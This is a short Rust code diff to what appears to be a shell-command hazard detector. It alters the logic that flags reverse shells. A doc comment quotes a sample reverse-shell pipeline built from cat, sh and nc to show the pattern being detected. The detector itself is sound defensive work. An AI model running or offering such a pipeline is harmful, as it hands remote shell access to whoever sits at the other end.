@@ -81,13 +81,13 @@ impl Shell<'_> {
 
     /// A shell that takes unseen commands and answers to the network, as in `cat f | sh | nc h 1 >f`.
     fn note_reverse_shell(&mut self, start: usize) {
-        let mut later = self.findings[start..].iter_mut().skip_while(|finding| {
+        let later = self.findings[start..].iter_mut().skip_while(|finding| {
             !finding.effects.iter().any(|effect| effect.target == hazard::UNSEEN_CODE)
         });
         let connects = |finding: &&mut Finding| {
             finding.effects.iter().any(|e| e.kind == EffectKind::Network && !e.target.is_empty())
         };
-        if let Some(finding) = later.find(connects) {
+        if let Some(finding) = later.skip(1).find(connects) {
             finding.hazard(hazard::REVERSE_SHELL);
         }
     }
